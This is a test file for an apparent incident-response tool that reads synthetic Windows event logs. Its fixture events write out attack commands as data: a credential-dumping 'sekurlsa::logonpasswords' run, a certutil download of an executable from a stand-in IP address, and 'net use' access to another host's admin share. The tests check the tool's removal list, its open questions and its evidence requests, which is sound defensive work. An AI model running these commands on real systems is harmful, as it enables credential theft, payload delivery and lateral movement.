import { beforeAll, describe, expect, it } from 'vitest';
import { review } from '../../src-main/workstation/review/review';
import { readReviewed } from '../../src-main/workstation/review/reviewed-case';
import { addToCase } from '../../src-main/workstation/run/add';
import { verify } from '../../src-main/workstation/verify/verify';
import { caseOf } from '../support/cases';
import { processStart, security, writeEvtx } from '../support/events';
import { scratch } from '../support/scratch';

const SYSTEM = 'C:\\Windows\\System32';
const SHELL = { ProcessId: '0x100', ParentProcessName: `${SYSTEM}\\cmd.exe` };
const child = (seconds, image, command) =>
  processStart(seconds, image, command, { ...SHELL, NewProcessId: `0x${200 + seconds}` });
const credentials = (seconds, TargetServerName, pid) =>
  security(4648, seconds, {
    ...{ SubjectUserName: 'clerk', SubjectDomainName: 'WS1', SubjectLogonId: '0x5001', ProcessId: pid },
    ...{ TargetUserName: 'backup', TargetDomainName: 'CORP', TargetServerName, ProcessName: `${SYSTEM}\\net.exe` },
  });

const EVENTS = [
  processStart(0, `${SYSTEM}\\cmd.exe`, 'cmd.exe', { NewProcessId: '0x100' }),
  child(10, 'C:\\Users\\Public\\m.exe', 'm.exe sekurlsa::logonpasswords'),
  child(100, `${SYSTEM}\\certutil.exe`, 'certutil -urlcache -f http://203.0.113.9/n C:\\ProgramData\\n\\agent.exe'),
  child(200, 'C:\\Tools\\viewer.exe', 'viewer.exe'),
  child(300, `${SYSTEM}\\net.exe`, 'net use \\\\APP9\\c$ /user:CORP\\backup'),
  credentials(301, 'APP9', '0x500'),
  credentials(302, 'localhost', '0x500'),
];

describe('an intrusion whose commands alone were logged', () => {
  let original, told;
  beforeAll(async () => {
    original = await caseOf({ 'Security.evtx': writeEvtx(EVENTS) });
    told = await readReviewed(original.folder);
  });

  it("lists for removal what was fetched or ran from a drop folder, and with a doubt what may be the owner's", () => {
    expect(told.incidents[0].persistence.map(({ text }) => text)).toEqual([
      'On WS1, keep a copy of the file C:\\Users\\Public\\m.exe as evidence and remove it',
      expect.stringMatching(/C:\\ProgramData\\n\\agent\.exe .* only the command was logged$/),
      expect.stringMatching(/C:\\Tools\\viewer\.exe .* unless it is the owner’s: it is listed because it ran/),
    ]);
    expect(told.indicators.map(({ value }) => value)).toContain('c:\\programdata\\n\\agent.exe');
  });

  it('asks for the machine that the intruder turned to', () => {
    expect(told.unknowns[0]).toContain('Whether the intruder got into APP9. ');
    expect(told.to_collect[0]).toContain('The evidence of APP9,');
  });

  it('names the host in each other thing to collect', () => {
    const others = told.to_collect.slice(1);
    expect(others).toContainEqual(expect.stringMatching(/^For WS1: A second record of the same event/));
    expect(others.filter((line) => !/^(For|From) WS1\b/.test(line))).toEqual([]);
  });

  it('keeps a step cut when its log is collected again', async () => {
    const { folder } = original.copy();
    const isFetch = ({ summary }) => summary.includes('certutil');
    const step = told.incidents[0].steps.find(isFetch);
    await review({ case: folder, command: { action: 'cut_step', step: step.id } });
    const grown = writeEvtx([...EVENTS, processStart(9000, 'C:\\Windows\\notepad.exe')]);
    await addToCase({ case: folder, evidence: scratch({ 'Security.evtx': grown }) }, { workers: 1 });
    const { incidents, left_out } = await readReviewed(folder);
    expect(incidents[0].steps.filter(isFetch)).toEqual([]);
    expect(left_out.find(isFetch)).toMatchObject({ because: 'cut', id: expect.not.stringContaining(step.id) });
    expect((await verify({ case: folder })).faults).toEqual([]);
  });
});
